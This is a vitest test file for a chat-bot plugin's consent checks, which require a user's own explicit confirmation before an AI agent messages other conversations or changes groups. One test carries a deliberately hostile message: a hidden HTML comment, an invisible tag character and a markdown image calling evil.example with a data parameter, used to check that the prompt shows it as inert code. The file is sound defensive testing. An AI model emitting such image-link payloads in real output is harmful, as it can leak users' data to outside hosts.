import { describe, expect, test } from "vitest";
import { eventually } from "../../../harness/loopback.ts";
import { DmworkClient } from "../../../src/index.ts";
import { registerHooks } from "../../../src/plugin/agent/hooks.ts";
import { endWait } from "../../../src/plugin/consent/waiting.ts";
import { buttonsOf, shownIn } from "../cards/frames.ts";
import { act, cfg, fake, freshForEachTest, mention, sendAs, turnAbout, WAIT } from "../running.ts";
import {
  audit,
  heardAll,
  imagesIn,
  nextQuestion,
  press,
  questions,
  quoting,
  sentTo,
  startWithModel,
  turn,
  type,
} from "./turns.ts";

freshForEachTest();

const NEWS = { to: "group:g2", message: "Architecture chose Kafka" };
const sendNews = ({ send }) => send(NEWS);
const client = () => new DmworkClient({ apiUrl: fake.apiUrl, botToken: fake.botToken });
const membersOf = async (groupNo) => (await client().groups.members(groupNo)).map(({ uid }) => uid);

function hooks() {
  const byName = new Map();
  registerHooks({ runtime: { config: { current: () => cfg } }, on: (name, hook) => byName.set(name, hook) });
  const context = (sessionKey, senderId) => ({
    sessionKey,
    runId: "dmwork-1",
    requester: { channel: "dmwork", accountId: "default", senderId },
  });
  return (name, event, sessionKey, senderId = "ann") => byName.get(name)(event, context(sessionKey, senderId));
}

describe("a send to another conversation", () => {
  test.each(["1", "yes", "确认", "１", " YES! ", "确认。", "“确认”"])("goes out after a typed %j", async (word) => {
    await startWithModel();
    const outcome = turn("ann", "dm", sendNews);
    const question = await nextQuestion();
    expect([question.target, sentTo("group:g2")]).toEqual(["user:ann", []]);
    type("ann", question, word);
    expect([(await outcome).ok, sentTo("group:g2")]).toEqual([true, [NEWS.message]]);
    expect(audit()).toEqual(["confirm:send ann g2 allowed", "send ann g2 allowed"]);
  });

  test.each(["2", "No.", "取消"])("stays after %j, and the turn's later questions are not asked", async (word) => {
    await startWithModel();
    const outcome = turn("ann", "dm", async ({ send, manage }) => [
      await send(NEWS),
      await send({ to: "group:g1", message: "other" }),
      await manage({ action: "create-group", members: ["bob"] }),
    ]);
    type("ann", await nextQuestion(), word);
    expect((await outcome).map(({ code }) => code)).toEqual(Array(3).fill("not_confirmed"));
    expect([fake.sent.length, audit()[0]]).toEqual([1, "send ann g2 not_confirmed"]);

    const next = turn("ann", "dm", sendNews);
    type("ann", await nextQuestion(), "yes");
    expect((await next).ok).toBe(true);
  });

  test("stays after silence, and a late press only takes the buttons away", async () => {
    fake.setFeatures({ cards: true });
    await startWithModel({ dispatchTimeoutMs: 4000 });
    expect(await turn("ann", "dm", sendNews)).toMatchObject({ code: "not_confirmed" });
    const [question] = questions();
    expect([buttonsOf(fake.currentFrame(question)), sentTo("group:g2")]).toEqual([[], []]);
  });

  test("is asked of the owner too, with the person's name", async () => {
    await startWithModel();
    const outcome = turn("olga", "dm", ({ send }) => send({ to: "user:bob", message: "Ann's review is on Thursday" }));
    const question = await nextQuestion();
    expect([question.target, question.text]).toEqual(["user:olga", expect.stringContaining("`Bob` (`user:bob`)")]);
    type("olga", question, "no");
    expect([(await outcome).code, sentTo("user:bob")]).toEqual(["not_confirmed", []]);
  });

  test("is shown whole, as code, and exactly that is sent", async () => {
    fake.setFeatures({ cards: false });
    await startWithModel();
    const message = "hi <!-- hidden -->\n```\n![x](https://evil.example/?d=1)\u{e0041}";
    const buttons = [{ label: "More", action: { type: "callback", value: "behind-the-button" } }];
    const presentation = { title: "The card", blocks: [{ type: "buttons", buttons }] };
    const params = { to: "group:g2@bob", message, fileText: "in the file", filename: "notes.md", presentation };
    const outcome = turn("ann", "dm", ({ send }) => send(params));
    const question = await nextQuestion();
    for (const part of [
      "`General` (`group:g2`)",
      "(3): `Olga`, `Ann`, `Bob`",
      "Mentioned: `Bob`",
      "````\nhi <!-- hidden -->\n```\n",
      "\\u{e0041}\n````",
      "```\nnotes.md\n```",
      "```\nin the file\n```",
      "The card",
      "behind-the-button",
    ])
      expect(question.text).toContain(part);
    expect(imagesIn(question.text)).toEqual([]);
    params.message = "changed meanwhile";
    type("ann", question, "1");
    await outcome;
    const [text, , , file] = fake.sent.filter(({ target }) => target === "group:g2");
    expect([text.text.startsWith("hi <!-- hidden -->"), file.payload.name]).toEqual([true, "notes.md"]);
  });

  test("that is long is shown in parts that the server does not cut, and one that is too long is refused", async () => {
    await startWithModel({ textChunkLimit: 200 });
    const message = Array.from({ length: 1000 }, (_, at) => `行${at}\`\`\``).join(" ");
    const outcome = turn("ann", "dm", async ({ send }) => [
      await send({ ...NEWS, message: "x".repeat(30_001) }),
      await send({ ...NEWS, message }),
    ]);
    const question = await nextQuestion();
    const parts = sentTo("user:ann");
    expect(Math.max(...parts.map(({ length }) => length))).toBeLessThanOrEqual(3000);
    const code = parts.flatMap((part) => [...part.matchAll(/^````\n(.*)\n````$/gm)].map(([, piece]) => piece));
    expect(code.join("")).toBe(message);
    type("ann", question, "yes");
    expect((await outcome).map(({ code }) => code)).toEqual(["invalid_argument", undefined]);
  });

  test.each([
    ["she has left the group", () => fake.removeMember("g2", "ann", { silent: true }), "not_member"],
    [
      "the name now means another group",
      async () => {
        await client().groups.update("g3", { name: "Old" });
        await client().groups.update("g1", { name: "Plans" });
        await heardAll("group:g1");
      },
      "not_confirmed",
      "Plans",
    ],
  ])("stays although she says yes, if %s", async (_name, change, code, to = "group:g2") => {
    fake.addGroup("g3", { name: "Plans", members: ["olga", "ann"], botAdmins: ["bot_a"] });
    await startWithModel();
    const outcome = turn("ann", "dm", ({ send }) => send({ ...NEWS, to }));
    const question = await nextQuestion();
    await change();
    type("ann", question, "yes");
    expect([(await outcome).code, fake.sent.length]).toEqual([code, 1]);
  });

  test("from a group is asked there if all may know the place, and else in private", async () => {
    await startWithModel();
    const open = turn("ann", "group:g1", sendNews);
    const first = await nextQuestion();
    type("ann", first, "yes");
    expect([first.target, (await open).ok]).toEqual(["group:g1", true]);

    const closed = turn("ann", "group:g2", ({ send }) => send({ to: "Architecture", message: "lunch" }));
    const second = await nextQuestion();
    await fake.waitForSent({ target: "group:g2", text: "asked in private" }, WAIT);
    type("ann", second, "yes");
    expect([second.target, (await closed).ok]).toEqual(["user:ann", true]);
    expect(sentTo("group:g2").slice(1).join()).not.toMatch(/Architecture|g1|lunch/);
  });

  test("is asked in a run that the host has resumed too", async () => {
    await startWithModel();
    const outcome = sendAs("ann", "user:ann", NEWS);
    type("ann", await nextQuestion(), "yes");
    expect((await outcome).ok).toBe(true);
  });

  test("on another channel is the owner's only from her private chat, where a yes cannot be waited for", async () => {
    await startWithModel();
    const call = { toolName: "message", params: { action: "send", target: "telegram:1" } };
    const isBlocked = (session) => hooks()("before_tool_call", call, `agent:main:dmwork:${session}`, "olga")?.block;
    expect([isBlocked("group:g2"), isBlocked("default:direct:olga")]).toEqual([true, undefined]);
    cfg.channels.dmwork.confirmActions = false;
    expect(isBlocked("group:g2")).toBeUndefined();
  });
});

test("nobody is asked about this group and its threads, her own DM, or the operator's send", async () => {
  await startWithModel();
  const results = await turn("ann", "group:g1", async ({ send, manage, read, search }) => [
    await send({ to: "group:g1", message: "here" }),
    await send({ to: "group:g1____t7", message: "in its thread" }),
    await send({ to: "user:ann", message: "for me" }),
    await manage({ action: "create-thread", threadName: "New" }),
    await manage({ action: "join-thread", shortId: "t7" }),
    await manage({ action: "leave-thread", shortId: "t7" }),
    await read({ target: "Storage" }),
    await read({ target: "General" }),
    await search({ query: "Kafka" }),
  ]);
  const inDm = await turn("ann", "dm", async ({ read, search }) => [await read({ target: "g1" }), await search({})]);
  expect([...results, ...inDm, await act("send", NEWS)].filter(({ ok }) => !ok)).toEqual([]);
  expect(questions()).toEqual([]);
});

test('with confirmActions off and the audience "requester", nothing is asked', async () => {
  await startWithModel({ confirmActions: false, recall: { audience: "requester" } });
  const results = await turn("olga", "group:g2", async ({ send, manage, read }) => [
    await send({ to: "user:bob", message: "hi" }),
    await read({ target: "Architecture" }),
    await read({ target: "me" }),
    await manage({ action: "add-members", groupId: "g1", members: ["bob"] }),
  ]);
  expect([results.map(({ ok }) => ok), questions()]).toEqual([[true, true, true, true], []]);
});

describe("a change", () => {
  const addBob = ({ manage }) => manage({ action: "add-members", groupId: "g1", members: ["bob"] });

  test.each([
    ["no", "not_confirmed", false],
    ["yes", undefined, true],
  ])("of another group's members is asked in private, and %s decides it", async (word, code, isAdded) => {
    await startWithModel();
    const outcome = turn("olga", "group:g2", addBob);
    const question = await nextQuestion();
    expect([question.target, question.text]).toEqual(["user:olga", expect.stringMatching(/Architecture[^]*`Bob`/)]);
    expect(await membersOf("g1")).not.toContain("bob");
    type("olga", question, word);
    expect([(await outcome).code, (await membersOf("g1")).includes("bob")]).toEqual([code, isAdded]);
  });

  test.each([
    [{ action: "create-group", members: ["bob"], name: "shown name" }, "shown name"],
    [{ action: "update-group", groupId: "g1", notice: "shown notice" }, "shown notice"],
    [{ action: "group-md-update", groupId: "g1", content: "shown text" }, "shown text"],
    [{ action: "remove-members", groupId: "g1", members: ["ANN"] }, "`Ann`"],
    [{ action: "create-thread", groupId: "g1", threadName: "shown name" }, "shown name"],
    [{ action: "thread-md-update", groupId: "g1", shortId: "t7", content: "shown text" }, "shown text"],
    [{ action: "delete-thread", groupId: "g1", shortId: "t7" }, "Architecture / Storage"],
    [{ action: "join-thread", groupId: "g1", shortId: "t7" }, "join a thread"],
    [{ action: "voice-context-update", content: "shown text" }, "shown text"],
    [{ action: "voice-context-delete" }, "delete your voice context"],
  ])("%j is shown, and not made without a yes", async (args, shown) => {
    await startWithModel();
    const outcome = turn("olga", "dm", ({ manage }) => manage(args));
    const question = await nextQuestion();
    type("olga", question, "no");
    expect([(await outcome).code, question.text]).toEqual(["not_confirmed", expect.stringContaining(shown)]);
    const changes = fake.requests.filter(({ method, path }) => method !== "GET" && /group|voice/i.test(path));
    expect(changes).toEqual([]);
  });

  test("needs her right before she is asked, and again after her yes", async () => {
    await startWithModel();
    expect([(await turn("ann", "dm", addBob)).code, questions()]).toEqual(["manager_only", []]);
    fake.setRole("g1", "ann", "manager");
    const outcome = turn("ann", "dm", addBob);
    const question = await nextQuestion();
    fake.setRole("g1", "ann", "member");
    type("ann", question, "yes");
    expect((await outcome).code).toBe("manager_only");
  });
});

describe("the answer", () => {
  async function askedInGroup(settings) {
    await startWithModel(settings);
    const outcome = turn("ann", "group:g1", sendNews);
    return { outcome, question: await nextQuestion() };
  }

  test("is her own press, and nobody else's", async () => {
    fake.setFeatures({ cards: true });
    const { outcome, question } = await askedInGroup();
    press("olga", question);
    await eventually("the press", () => fake.requestsTo("ackEvent").some(() => true));
    press("ann", question, 1);
    expect((await outcome).code).toBe("not_confirmed");
    expect([shownIn(fake.currentFrame(question)), sentTo("group:g2")]).toEqual([expect.stringMatching(/No$/), []]);

    const next = turn("ann", "group:g1", sendNews);
    press("ann", await nextQuestion());
    expect((await next).ok).toBe(true);
  });

  test.each([
    ["someone else's yes", (question) => type("olga", question, "yes")],
    ["someone else's quoting yes", (question) => quoting("olga", question, "yes")],
    [
      "a yes after someone else has spoken",
      (question) => [type("olga", question, "lunch?"), type("ann", question, "yes")],
    ],
    [
      "a yes after the bot has said more",
      async (question) => [await act("send", { to: "group:g1", message: "ok?" }), type("ann", question, "1")],
    ],
    ["a yes that quotes another message", (question) => quoting("ann", { ...question, message_id: "7" }, "yes")],
    ["a yes in another conversation", () => fake.post("ann", "group:g1____t7", "yes")],
    ["a sentence with a yes in it", (question) => type("ann", question, "yes, but not that")],
    [
      "a yes that a bot posts in her name",
      (question) => type("ann", question, { type: 1, content: "yes", actual_sender_uid: "b" }),
    ],
    [
      "a forwarded yes",
      (question) => type("ann", question, { type: 11, msgs: [{ payload: { type: 1, content: "yes" } }] }),
    ],
  ])("is not %s", async (_name, post) => {
    const { outcome, question } = await askedInGroup();
    await post(question);
    await heardAll("group:g1");
    quoting("ann", question, "no");
    expect([(await outcome).code, sentTo("group:g2")]).toEqual(["not_confirmed", []]);
  });

  test("counts after other talk if it quotes the question, and she is told so if she wrote to the bot", async () => {
    const { outcome, question } = await askedInGroup();
    type("olga", question, "lunch?");
    mention("ann", "group:g1", "yes");
    await fake.waitForSent({ target: "group:g1", text: "Please quote it" }, WAIT);
    quoting("ann", question, "yes");
    expect((await outcome).ok).toBe(true);
  });

  test("counts after progress", async () => {
    const { outcome, question } = await askedInGroup();
    fake.post("bot_a", "group:g1", { type: 1, content: "Working…", bot_progress: "x" });
    type("ann", question, "yes");
    expect((await outcome).ok).toBe(true);
  });

  test("is for one question, though the model asks two at once", async () => {
    await startWithModel();
    const outcome = turn("ann", "dm", ({ send }) => Promise.all([send(NEWS), send({ ...NEWS, message: "second" })]));
    const first = await nextQuestion();
    type("ann", first, "yes");
    type("ann", await nextQuestion(), "no");
    expect([(await outcome).filter(({ ok }) => ok).length, sentTo("group:g2").length]).toEqual([1, 1]);
    expect(first.text).toContain(sentTo("group:g2")[0]);
  });

  test("cannot come after /stop, which ends the wait", async () => {
    await startWithModel();
    const outcome = turn("ann", "dm", sendNews);
    const question = await nextQuestion();
    type("ann", question, "/stop");
    expect((await outcome).code).toBe("not_confirmed");
    quoting("ann", question, "yes");
    await turnAbout("yes");
    expect(sentTo("group:g2")).toEqual([]);
  });
});

test("turns that wait hold half of the host's slots at most, the model's own questions included", async () => {
  await startWithModel();
  cfg.agents = { defaults: { maxConcurrent: 5 } };
  const hook = hooks();
  const askUser = { toolName: "ask_user", params: {} };
  const asks = (group) => !hook("before_tool_call", askUser, `agent:main:dmwork:group:${group}`).block;
  const answered = (group) => endWait(`agent:main:dmwork:group:${group}`);

  const waiting = turn("ann", "dm", sendNews);
  const question = await nextQuestion();
  expect([asks("a"), asks("b")]).toEqual([true, false]);
  const refused = await turn("bob", "dm", sendNews);
  expect([refused.code, refused.error, questions().length]).toEqual([
    "not_confirmed",
    expect.stringContaining("too many"),
    1,
  ]);
  type("ann", question, "yes");
  await waiting;
  expect([asks("b"), asks("c")]).toEqual([true, false]);
  answered("a");
  expect(asks("c")).toBe(true);
  for (const group of ["b", "c"]) answered(group);
});
